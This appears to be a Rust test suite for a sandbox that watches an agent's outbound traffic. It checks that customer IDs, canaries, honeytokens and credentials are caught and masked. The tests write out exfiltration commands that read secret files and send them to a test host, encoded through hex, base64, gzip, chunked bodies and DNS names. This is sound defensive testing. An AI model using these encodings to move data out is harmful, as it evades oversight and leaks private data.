//! Data classes, honeytokens and placeholders are found however an accident might encode them.

use serde_json::json;

use crate::effects::decides;
use crate::lab::*;

/// Ways to send `$V`.
const WAYS: &[&str] = &[
    r#"-d "a=$V" docs.test"#,
    r#"-H "X-Note: $V" docs.test"#,
    r#""docs.test/$V""#,
    r#"-u "me:$V" docs.test"#,
    r#""docs.test/?q=$(printf %s "$V" | od -An -tx1 -v | tr -d '\n' | tr ' ' %)""#,
    r#"-d "$(printf %s "$V" | od -An -tx1 -v | tr -d ' \n')" docs.test"#,
    r#"--json "{\"a\": \"$(printf 'x %s' "$V" | base64 -w0)\"}" docs.test"#,
    r#"-H 'Content-Type: text/plain' --data-binary "$(printf '%050d %s' 0 "$V" | base64)" docs.test"#,
    r#"-H 'Content-Encoding: gzip' --data-binary @$(echo "$V" | gzip > v.gz; echo v.gz) docs.test"#,
    r#"-F file=@v.gz docs.test"#,
    r#"-d "$(base64 -w0 v.gz)" docs.test"#,
];

#[test]
fn each_kind_is_found_in_each_encoding() {
    as_plain_user(|lab| {
        let world = lab.world();
        let contract = json!({
            "allow": ["docs.test", "*.docs.test", "decoy.test"],
            "data": { "customers": { "pattern": "CUST-[0-9]{6}" }, "canary": { "text": "${random.canary}" } },
            "honeytokens": [{ "env": "BAIT" }, { "file": "config/key" }, { "file": "~/.billing" }],
            "credentials": { "KEY": { "from_file": lab.write("home/key", "a-dummy-key"), "for": "decoy.test" } },
            "agent": { "env": { "CANARY": "${random.canary}" } },
        });
        let asks: String = WAYS.iter().map(|way| format!("ask {way}\n")).collect();
        for (value, outcome) in [
            ("CUST-123456", "data_out_of_scope"),
            ("$CANARY", "data_out_of_scope"),
            ("$BAIT", "honeytoken_used"),
            ("$(cat config/key)", "honeytoken_used"),
            ("$(cat ~/.billing)", "honeytoken_used"),
            ("$KEY", "credential_out_of_scope"),
            ("CUST-12345x", "200"),
        ] {
            assert_eq!(world.requests().len(), 0);
            let in_a_name = r#"getent hosts "$(printf %s "$V" | od -An -tx1 -v | tr -d ' \n' | fold -w 60 | paste -sd .).docs.test" > /dev/null"#;
            let ran = lab.run(contract.clone(), &format!("{ASK}; V={value}\n{asks}{in_a_name}"));
            assert_eq!(ran.lines(), vec![outcome; WAYS.len()], "{value}");
            let last = ran.column("dns.query", "reason").pop().unwrap();
            assert_eq!(last, outcome.replace("200", "allowed"), "{value}");
        }
    });
}

#[test]
fn data_goes_where_it_may_and_what_cannot_be_inspected_does_not_leave() {
    let framed = |chunks: &str| {
        format!(
            r"-H 'Content-Encoding: aws-chunked' --data-binary @$(printf '{chunks}\r\n0\r\n\r\n' > c; echo c) docs.test"
        )
    };
    decides(
        json!({ "allow": ["docs.test"], "data": { "customers": { "pattern": "CUST-[0-9]{6}", "may_go_to": "docs.test/crm/**" } } }),
        &[
            ("-d CUST-123456 docs.test/crm/notes", "200"),
            ("-d CUST-123456 docs.test/blog", "data_out_of_scope"),
            ("-H 'Content-Encoding: gzip' -d plain docs.test", "uninspectable"),
            ("-H 'Content-Encoding: unheard-of' -d plain docs.test", "uninspectable"),
            ("-F file=@$(echo a > a; python3 -m zipfile -c a.zip a; echo a.zip) docs.test", "uninspectable"),
            ("--data-binary @$(head -c 200M /dev/zero | gzip -1 > z; echo z) docs.test", "uninspectable"),
            ("--data-binary @$(head -c 33M /dev/zero > z; echo z) docs.test", "uninspectable"),
            ("-F file=@a docs.test", "200"),
            (&framed(r"5\r\nCUST-\r\n6\r\n12345x"), "200"),
            (&framed(r"5\r\nCUST-\r\n6\r\n123456"), "data_out_of_scope"),
        ],
    );
}

#[test]
fn masked_classes_are_not_sealed() {
    as_plain_user(|lab| {
        let _world = lab.world();
        lab.write("site/inbox/1", "Dear doctor, my diagnosis");
        lab.write("site/page", "write to pat@people.test");
        let script = "curl -s docs.test/site//inbox/1 > /dev/null; curl -s docs.test/site/inbox/1 | wc -c; curl -s docs.test/site/page | tee /tmp/page; curl -s --data-urlencode text@/tmp/page docs.test/reply; curl -s -d $(base64 -w0 /tmp/page) docs.test/reply";
        for mask in [false, true] {
            let mut data = json!({ "addresses": { "pattern": "[a-z]+@people[.]test", "may_go_to": "docs.test", "mask": mask } });
            merge(
                &mut data,
                if mask {
                    json!({ "mail": { "from": "docs.test/site/inbox/**", "mask": true } })
                } else {
                    json!({})
                },
            );
            let ran =
                lab.run(json!({ "stage": "shadow", "allow": ["docs.test"], "data": data }), script).exits(0);
            assert_has(&ran.stdout, "25\nwrite to pat@people.test");
            for private in ["diagnosis", "pat@people", "pat%40people", "d3JpdGUgdG8gcGF0QHBlb3BsZS50ZXN0"] {
                let found = lab.as_root(&format!("grep -r '{private}' '{}' || true", ran.bundle.display()));
                assert_eq!(found.is_empty(), mask, "{private}: {found}");
            }
        }
    });
}

fn masking_customers(more: serde_json::Value) -> serde_json::Value {
    let class = json!({ "pattern": "CUST-[0-9]{6}", "may_go_to": "docs.test", "mask": true });
    let mut contract = json!({ "allow": ["docs.test"], "data": { "customers": class } });
    merge(&mut contract, more);
    contract
}

#[test]
fn masks_hold_in_the_names_of_files_and_in_keys() {
    as_plain_user(|lab| {
        let _world = lab.world();
        lab.shell("git init -q; git -c user.name=a -c user.email=a@b.test commit -qm first --allow-empty")
            .exits(0);
        let script = r#"C=CUST-$((123455 + 1)); D=CUST-$((654320 + 1)); echo a > $C.txt; echo a > $(printf "\377$C"); git branch $C
                        git add $C.txt; git commit -qm $C
                        curl -s --json "{\"$C\": 1, \"$D\": {\"$C\": 2}}" docs.test/save"#;
        let ran = lab.run(masking_customers(json!({ "stage": "shadow" })), script).exits(0);
        let in_hex = "435553542d313233343536";
        assert_eq!(
            lab.as_root(&format!("grep -rE 'CUST-[0-9]{{6}}|{in_hex}' '{}' || true", ran.bundle.display())),
            ""
        );
        let changes = ran.events("file.change");
        let objects = changes.iter().filter(|one| one["path"].as_str().unwrap().starts_with(".git/objects/"));
        assert_eq!(Vec::from_iter(objects.map(|one| ran.kept(&one["content"]).len())), [0; 3]);
        lab.proofrange(&["apply", "last"]).exits(0);
        assert_eq!(
            lab.shell("cat CUST-123456.txt; git log --all --format=%s --grep CUST").stdout,
            "a\nCUST-123456\n"
        );
        assert!(ran.column("file.change", "path").contains(&"***********.txt".to_owned()));
        assert_eq!(ran.events("http.request")[0]["parameters"].as_object().unwrap().len(), 2);
    });
}

#[test]
fn masks_hold_in_the_contract_and_in_utf_16_and_replay_says_what_it_lacks() {
    as_plain_user(|lab| {
        let script = "echo Маржа: 61% | iconv -f utf-8 -t utf-16 > wide";
        for mask in [false, true] {
            let data = json!({ "margin": { "text": "маржа: 61%", "mask": mask } });
            let ran = lab
                .run(json!({ "agent": { "task": "Keep Маржа: 61% quiet" }, "data": data }), script)
                .exits(0);
            let found = lab.as_root(&format!(
                "find '{}' -type f -exec cat {{}} + | tr -d '\\0' | grep -ac ' 61%' || true",
                ran.bundle.display()
            ));
            assert_eq!(found == "0\n", mask, "{found}");
            let again = lab.proofrange(&["replay", "last"]).exits(if mask { 125 } else { 0 });
            assert_eq!(again.stderr.contains("holds data that it masks"), mask);
        }
    });
}

#[test]
fn verifiers_judge_what_the_masks_take_out() {
    as_plain_user(|lab| {
        let _world = lab.world();
        let verify = json!([
            { "answer": "CUST-123456" },
            { "command": "cat note", "contains": "CUST-123456" },
            { "called": "docs.test/CUST-123456", "contains": "CUST-123456" },
            { "answer": "CUST-654321" },
            { "not_called": "docs.test/CUST-123456" },
        ]);
        let script = "echo CUST-123456 | tee note; curl -so /dev/null -d @note docs.test/$(cat note)";
        let ran = lab.run(masking_customers(json!({ "verify": verify })), script).exits(1);
        assert_eq!(ran.column("verify.result", "outcome"), ["pass", "pass", "pass", "fail", "fail"]);
        assert_eq!(ran.kept(&ran.events("process.output")[0]["content"]), b"***********\n");
    });
}
